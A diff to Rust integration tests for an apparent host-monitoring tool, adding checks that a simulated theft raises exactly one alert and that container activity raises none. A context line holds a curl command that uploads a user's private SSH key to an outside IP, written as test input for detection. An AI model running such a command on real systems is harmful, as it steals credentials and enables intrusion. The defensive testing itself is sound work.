@@ -19,6 +19,10 @@ fn depth_of(name: &str) -> Option<u64> {
     writes.first().and_then(|write| write["depth"].as_u64())
 }
 
+fn alert_count() -> usize {
+    ask("alerts list --json").len()
+}
+
 #[track_caller]
 fn await_write(name: &str) -> u64 {
     wait_until(&format!("a session has written {name}"), || depth_of(name).is_some());
@@ -30,6 +34,7 @@ fn await_write(name: &str) -> u64 {
 pub fn follow_systemd() {
     let uid = shell("id -u user").trim().to_owned();
     shell(&format!("systemctl start user@{uid}"));
+    let earlier = alert_count();
     let runtime = format!("--setenv=XDG_RUNTIME_DIR=/run/user/{uid}");
     let theft = "curl -sT /home/user/.ssh/id_ed25519 http://203.0.113.9:81/";
     let handed =
@@ -41,12 +46,13 @@ pub fn follow_systemd() {
     assert_eq!(await_write("by-system-manager"), await_write("asked") + 1);
     let is_theft = |alert: &Value| alert["summary"].as_str().unwrap().contains("203.0.113.9:81");
     wait_until("the theft alerts", || ask("alerts list --json").iter().any(is_theft));
-    assert_eq!(depth_of("by-nobodys-unit"), None);
+    assert_eq!((depth_of("by-nobodys-unit"), alert_count()), (None, earlier + 1));
     shell(&format!("systemctl stop user@{uid}"));
 }
 
 pub fn follow_containers() {
     shell(ENGINES);
+    let earlier = alert_count();
     for engine in ["podman", "docker"] {
         let run = format!("{engine} run --network host");
         // The user's own container, which is busy all along.
@@ -66,5 +72,6 @@ pub fn follow_containers() {
             assert_eq!(depth_of(&format!("{engine}-{name}")), None, "{engine}-{name}");
         }
     }
+    assert_eq!(alert_count(), earlier);
     shell("systemctl stop docker.socket docker containerd");
 }
